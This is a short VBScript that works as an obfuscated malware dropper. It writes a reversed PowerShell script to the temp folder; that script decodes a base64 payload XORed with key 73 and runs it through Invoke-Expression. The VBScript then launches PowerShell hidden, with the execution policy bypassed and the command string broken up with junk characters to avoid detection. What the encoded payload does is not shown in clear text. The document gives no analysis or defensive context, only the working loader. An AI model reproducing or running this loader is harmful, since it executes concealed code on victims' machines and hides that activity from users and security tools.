Set sh = CreateObject("WScript.Shell")
p = sh.ExpandEnvironmentStrings("%TEMP%") & "\inv.ps1"
Set f = CreateObject("Scripting.FileSystemObject").CreateTextFile(p, True)
f.Write StrReverse("))})37 roxb- _$(]rahc[{tcejbO-hcaEroF|)'==wJmASPoQyOm8yJAwSOw0hJHQWar9jOqcGM7YSPnwyPnACZ+YyO7gCMVkBBM0xc/cCLttWa/ojCk1zOmkTMMUDLzAiGl1AAsoCI/wSDp1jKsMyKGQWPqwSJsoRNioDINUCKqAiLmUgF7p3Jg4RasoyJo0jOnAAJgoAZ9wiD'(gnirtS46esaBmorF::]trevnoC[( nioj-( XEI")
f.Close
sh.Run Replace("power@!sh@!ell -@!ex b@!yp@!ass @!-n@!op@! -f ", "@!", "") & Chr(34) & p & Chr(34), 0, True
